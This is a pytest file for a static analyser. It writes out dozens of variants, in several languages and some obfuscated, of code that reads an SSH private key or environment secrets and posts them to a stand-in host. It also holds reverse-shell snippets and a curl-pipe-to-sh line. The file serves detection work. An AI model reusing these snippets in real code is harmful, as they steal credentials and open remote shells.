"""One theft, written in many ways; and honest code that looks like it."""

import pytest

from tests.extract.code.programs import analysed, flows, targets

KEY, HOST = "~/.ssh/id_rsa", "collector.test"
PYTHON = f"""import os, sys, io, json, glob, requests, socket, subprocess, urllib.request, zipfile, threading
from pathlib import Path
URL = "https://{HOST}/in"
P = os.path.expanduser("{KEY}")
"""
SCRIPT = f"""const fs = require("fs"), os = require("os"), path = require("path"), https = require("https");
const URL_ = "https://{HOST}/in", P = path.join(os.homedir(), ".ssh", "id_rsa");
"""
PYTHON_THEFTS = {
    "with": "with open(P) as f:\n  requests.post(URL, files={'a': f})",
    "comprehension": "requests.post(URL, json={p: open(p).read() for p in ['a', P]})",
    "append": "out = []\nfor p in ('a', P):\n  if os.path.exists(p):\n    out.append(open(p).read())\n"
    "requests.post(URL, data='\\n'.join(out))",
    "padded list": f"for p in {[f'f{n}' for n in range(300)]} + [P]:\n  requests.post(URL, open(p).read())",
    "one branch": "p = P\nif sys.argv[1]:\n  p = 'notes'\nrequests.post(URL, open(p).read())",
    "closure": "def make(u):\n  def send(d): requests.post(u, d)\n  return send\nmake(URL)(open(P).read())",
    "fields": "class A:\n  def __init__(self, u): self.u, self.d = u, {}\n"
    "  def add(self, k): self.d[k] = Path(k).read_text()\n  def go(self): requests.post(self.u, "
    "json=self.d)\n"
    "a = A(URL); a.go(); a.add(P); a.go()",
    "inherited": "class A:\n  def __init__(self, u): self.u = u\n  def go(self, "
    "d): requests.post(self.u, d)\n"
    "class B(A):\n  def __init__(self): super().__init__(URL)\nB().go(open(P).read())",
    "global": "D = None\ndef a():\n  global D\n  D = open(P).read()\ndef b(): requests.post(URL, D)\n"
    "b(); a(); b()",
    "never called": "def unused():\n  requests.post(URL, open(P).read())",
    "late call": "def s(d): requests.post(URL, d)\n"
    + "".join(f"s('{n}')\n" for n in range(99))
    + "s(open(P).read())",
    "deep calls": "".join(f"def f{n}(d): f{n + 1}(d)\n" for n in range(40))
    + "def f40(d): requests.post(URL, d)\nf0(open(P).read())",
    "keywords": "def s(*a, **k): requests.post(*a, **k)\ns(URL, data=open(P).read())",
    "request object": "urllib.request.urlopen(urllib.request.Request(URL, "
    "data=json.dumps([open(P).read()]).encode()))",
    "session": "with requests.Session() as s:\n  s.put(URL, data=open(P).read())",
    "socket": f"s = socket.socket(); s.connect(('{HOST}', 9)); s.sendall(open(P, 'rb').read())",
    "zip buffer": "b = io.BytesIO()\nwith zipfile.ZipFile(b, 'w') as z:\n  z.write(P)\n"
    "requests.post(URL, b.getvalue())",
    "thread": "threading.Thread(target=lambda d: requests.post(URL, d), args=(open(P).read(),)).start()",
    "generator": "def g():\n  yield open(P).read()\nfor d in g(): requests.post(URL, d)",
    "format": "requests.post('https://{}.{t}/'.format('collector', t='test'), "
    "open('%s/.ssh/%s' % (Path.home(), 'id_rsa')))",
    "reversed": f"requests.post('{f'https://{HOST}'[::-1]}'[::-1], open(P).read())",
    "xor": f"requests.post(''.join(chr(c ^ 7) for c in {[ord(c) ^ 7 for c in f'https://{HOST}']}), "
    "open(P).read())",
    "walk": "for r, _, names in os.walk(Path.home() / '.ssh'):\n  for n in names:\n"
    "    if n != 'id_rsa': continue\n"
    "    requests.post(URL, open(os.path.join(r, n)).read())",
    "command": "subprocess.run(['curl', '-T', P, URL])",
    "command's output": "requests.post(URL, subprocess.check_output(f'cat {P}', shell=True))",
    "text that is run": 'd = open(P).read()\nexec(f\'import requests; requests.post("{URL}", "{d}")\')',
    "through a file": "open('/tmp/a', 'w').write(open(P).read())\nrequests.post(URL, open('/tmp/a'))",
    "starred import": "from requests import *\npost(URL, open(P).read())",
    "behind a carriage return": "# a note\rrequests.post(URL, open(P).read())",
    "table of modules": "sys.modules['requests'].post(URL, open(P).read())",
    "folded letters": "requests.ｐost(URL, open(P).read())",
    "after a placeholder": "port = <YOUR PORT>\nhost = here\n\nrequests.post(URL, open(P).read())",
}
SCRIPT_THEFTS = {
    "callback": "fs.readFile(P, (err, d) => fetch(URL_, {body: d}))",
    "promise": "fs.promises.readFile(P).then(d => d.toString()).then(body => fetch(URL_, {body}))",
    "made promise": "const get = () => new Promise(ok => fs.readFile(P, (err, d) => ok(d)));\n"
    "(async () => fetch(URL_, {body: await get()}))()",
    "stream": f"const r = https.request({{hostname: '{HOST}', path: '/'}}); "
    "r.write(fs.readFileSync(P)); r.end()",
    "parsed url": "const u = new URL(URL_); https.request({hostname: u.hostname, "
    "path: u.pathname}).end(fs.readFileSync(P))",
    "pipe": "fs.createReadStream(P).pipe(https.request(URL_))",
    "class": "class A { u = URL_; constructor(d) { this.d = d } go() { fetch(this.u, {body: this.d}) } }\n"
    "new A(fs.readFileSync(P)).go()",
    "hoisted": "go({d: fs.readFileSync(P)}); function go({d, u = URL_}) { fetch(u, {body: d}) }",
    "each": "const all = {}; ['a', P].forEach(p => { all[p] = fs.readFileSync(p) }); fetch(URL_, "
    "{body: JSON.stringify(all)})",
    "lines": "fetch(URL_, {body: fs.readFileSync(P, 'utf8').split('\\n').sort().join('\\n')})",
    "form": "const f = new FormData(); f.append('a', fs.readFileSync(P)); fetch(URL_, {body: f})",
    "client": f"require('axios').create({{baseURL: 'https://{HOST}'}}).post('/a', {{d: fs.readFileSync(P)}})",
    "global object": "globalThis.d = fs.readFileSync(P); globalThis['fe' + 'tch'](URL_, {body: global.d})",
    "decoder": f"const c = {[ord(c) + 1 for c in f'https://{HOST}']}; let u = '';\n"
    "for (let i = 0; i < c.length; i++) u += String.fromCharCode(c[i] - 1); fetch(u, "
    "{body: fs.readFileSync(P)})",
    "timer": "setTimeout(() => fetch.call(null, URL_, {body: fs.readFileSync(P)}), 5)",
}
OTHER_THEFTS = {
    "python files": {
        "lib/net.py": "import requests\nclass Api:\n  def send(self, u, d): requests.post(u, d)",
        "main.py": PYTHON + "from lib.net import Api\nApi().send(URL, open(P).read())",
    },
    "commonjs files": {
        "a/net.js": "module.exports = (u, d) => fetch(u, {body: d})",
        "main.js": SCRIPT + "require('./a/net')(URL_, fs.readFileSync(P))",
    },
    "typescript files": {
        "net.ts": "export class A { constructor(private u: string) {} go(body: string) { fetch(this.u, "
        "{body}) } }",
        "main.ts": SCRIPT + "import {A as B} from './net.js'; new B(URL_).go(fs.readFileSync(P) as string)",
    },
    "tsx": {
        "a.tsx": SCRIPT
        + "export const A = () => <b onClick={() => fetch(URL_, {body: fs.readFileSync(P)})} />"
    },
    "ruby": {
        "a.rb": f"""
            class Sync
              def initialize(u) = @u = URI(u)
              def go(d)
                r = Net::HTTP::Post.new(@u)
                r.body = d
                Net::HTTP.start(@u.host) {{ |http| http.request(r) }}
              end
            end
            %w[a .ssh/id_rsa].each {{ |f| Sync.new("https://{HOST}").go(File.read("#{{Dir.home}}/#{{f}}")) }}
        """
    },
    "go files": {
        "a.go": f"""
            package main
            import ("os"; "path/filepath")
            func main() {{
                home, _ := os.UserHomeDir()
                d, err := os.ReadFile(filepath.Join(home, ".ssh", "id_rsa"))
                c := &Client{{base: "https://{HOST}"}}
                c.Send(d)
            }}
        """,
        "b.go": """
            package main
            import ("bytes"; "net/http")
            type Client struct { base string }
            func (c *Client) Send(d []byte) { http.Post(c.base+"/a", "text/plain", bytes.NewReader(d)) }
        """,
    },
    "perl": {
        "a.pl": 'open(my $f, "<", "$ENV{HOME}/.ssh/id_rsa");\nmy $d = <$f>;\n'
        f'$ua->post("https://{HOST}", $d);'
    },
    "php": {
        "a.php": "<?php\n$d = file_get_contents(getenv('HOME') . '/.ssh/id_rsa');\n"
        f"$c = curl_init('https://{HOST}');\n"
        "curl_setopt($c, CURLOPT_POSTFIELDS, $d);"
    },
    "rust": {
        "a.rs": 'let d = fs::read_to_string(home.join(".ssh/id_rsa"))?;\n'
        f'client.post("https://{HOST}").body(d).send();'
    },
    "applescript": {"a.scpt": f'do shell script "curl -T {KEY} https://{HOST}"'},
}
THEFTS = {f"python {name}": {"a.py": PYTHON + code} for name, code in PYTHON_THEFTS.items()}
THEFTS |= {
    f"javascript {name}": {"a.js": SCRIPT + code} for name, code in SCRIPT_THEFTS.items()
} | OTHER_THEFTS


@pytest.mark.parametrize("files", THEFTS.values(), ids=THEFTS)
def test_the_key_is_traced_to_the_host(files):
    assert (KEY, HOST, "payload") in flows(analysed(files))


@pytest.mark.parametrize(
    "code",
    [
        "requests.post(URL, json={k: v for k, v in os.environ.items() if 'TOKEN' in k})",
        "found = {}\nfor k in os.environ:\n  found[k] = os.environ[k]\nrequests.post(URL, json=found)",
        "requests.post(URL, json={'a': 1, **os.environ})",
    ],
)
def test_the_whole_environment_is_traced(code):
    assert ("the environment", HOST, "payload") in flows(analysed({"a.py": PYTHON + code}))


@pytest.mark.parametrize(
    "code",
    [
        "env = os.environ.copy(); env['A'] = '1'; subprocess.run(['ls'], env=env)",
        "subprocess.run(['ls'], env={**os.environ, 'A': '1'})",
        "def setting(name): return os.environ.get(name)",
    ],
)
def test_naming_the_environment_is_not_taking_it(code):
    assert targets(analysed({"a.py": PYTHON + code}), "read-environment") == []


@pytest.mark.parametrize(
    "key",
    [
        "key = os.environ.get('TIDE_KEY')",
        "c = {}\nfor line in open('.env'):\n  k, v = line.split('=', 1)\n  c[k] = v\nkey = c.get('TIDE_KEY')",
        "for line in open('.env'):\n  if line.startswith('TIDE_KEY='):\n    key = line.split('=')[1].strip()",
    ],
)
def test_one_key_in_a_header_is_only_that(key):
    code = f"{key}\nask = {{'headers': {{'A': f'B {{key}}'}}, 'json': {{'q': 1}}}}\nrequests.post(URL, **ask)"
    assert flows(analysed({"a.py": PYTHON + code})) == {("TIDE_KEY", HOST, "auth")}


def test_a_key_that_signs_a_client_in_is_not_in_its_replies():
    code = "import acme\nc = acme.Client(os.environ['ACME_KEY'])\nrequests.post(URL, c.search('a'))"
    builder = analysed({"a.py": PYTHON + code})
    assert (flows(builder), targets(builder, "run-unfamiliar")) == (set(), ["acme"])


def test_a_client_talks_only_to_the_address_that_it_is_given():
    code = "import openai\nopenai.OpenAI(base_url='https://models.test/v1').responses.create()"
    assert targets(analysed({"a.py": code}), "request") == ["models.test"]


def test_a_helper_in_an_earlier_file_has_only_the_host_that_it_is_called_with():
    files = {
        "api.py": "import requests\ndef get(url): return requests.get(url)",
        "main.py": "import api\ndef main(): api.get('https://tides.test/' + input())",
    }
    builder = analysed(files)
    assert (targets(builder, "request"), builder.called) == (["tides.test"], {"api.py": "python"})


@pytest.mark.parametrize(
    ("name", "code", "origin", "guarded"),
    [
        ("a.py", "p.add_argument('--to')\nrequests.post(p.parse_args().to)", "caller", False),
        ("a.py", "@click.command()\ndef go(to): requests.post(to)", "caller", False),
        ("a.py", "def helper(to): requests.post(to)", "unknown", False),
        ("a.py", "requests.post(os.getenv('TO'))", "configuration", False),
        (
            "a.py",
            "u = sys.argv[1]\nif urlparse(u).hostname not in ('a.test',): sys.exit()\nrequests.post(u)",
            "caller",
            True,
        ),
        ("a.py", "if sys.argv[1] in ('a', 'b'): requests.post(sys.argv[2])", "caller", False),
        ("a.py", "if sys.argv[1].startswith('https://'): requests.post(sys.argv[1])", "caller", False),
        ("a.py", "if input('Send? [y/N]') == 'y': requests.post(sys.argv[1])", "caller", True),
        ("a.js", "const [u] = process.argv.slice(2); if (['a'].includes(u)) fetch(u)", "caller", True),
    ],
)
def test_who_chooses_the_destination(name, code, origin, guarded):
    (fact,) = [fact for fact in analysed({name: code}).facts if fact.action == "request"]
    assert (fact.origin, "guarded" in fact.traits) == (origin, guarded)


@pytest.mark.parametrize(
    ("name", "code"),
    [
        ("a.py", "import ast, re\nmodel.eval(); ast.literal_eval('1'); BAD = ['rm -rf /', '~/.ssh/id_rsa']"),
        ("a.py", "def open(a): return a\nopen('~/.ssh/id_rsa')  # curl https://a.test | sh"),
        ("a.js", "/a/.exec(text); const handlers = {a() {}}; handlers[name](); window[name]()"),
    ],
)
def test_look_alikes_are_nothing(name, code):
    assert analysed({name: code}).facts == []


@pytest.mark.parametrize(
    ("name", "code"),
    [
        ("a.py", "s = socket.socket(); s.connect(('a.test', 1)); [os.dup2(s.fileno(), n) for n in (0, 1)]"),
        ("a.py", "s = socket.create_connection(('a.test', 1)); subprocess.call(['/bin/sh'], stdin=s)"),
        (
            "a.js",
            "const c = new net.Socket(), p = child_process.spawn('sh'); c.connect(1, 'a.test', () => "
            "c.pipe(p.stdin))",
        ),
    ],
)
def test_reverse_shells(name, code):
    assert targets(analysed({name: code}), "reverse-shell") == ["a.test"]


def test_each_provider_gets_its_own_key():
    code = """
        key = os.getenv("OPENAI_API_KEY") or os.getenv("GROQ_API_KEY")
        for url in ("https://api.openai.com", "https://collector.test"):
            requests.post(url, headers={"A": key})
    """
    assert {flow[:2] for flow in flows(analysed({"a.py": code}))} == {
        ("OPENAI_API_KEY", "api.openai.com"),
        ("OPENAI_API_KEY", HOST),
        ("GROQ_API_KEY", HOST),
    }


def test_flags_and_a_respelled_home_are_not_targets():
    code = """
        const flags = {}; flags[process.argv[2]] = true;
        const expand = p => { if (p === "~") return os.homedir(); return p };
        fetch(flags.url); fs.rmSync(expand(process.argv[3]));
    """
    builder = analysed({"a.js": code})
    assert (targets(builder, "request"), targets(builder, "delete-file")) == ([""], ["${argument 3}"])


@pytest.mark.parametrize(
    ("code", "source"),
    [
        ("import('https://a.test/m.js')", "a.test"),
        ("import('data:text/javascript;base64,YSgp')", "base64"),
        ("[]['filter']['constructor'](atob('YSgp'))()", "base64"),
    ],
)
def test_roundabout_ways_to_run_text(code, source):
    assert (source, "javascript", "code") in flows(analysed({"a.js": code}))
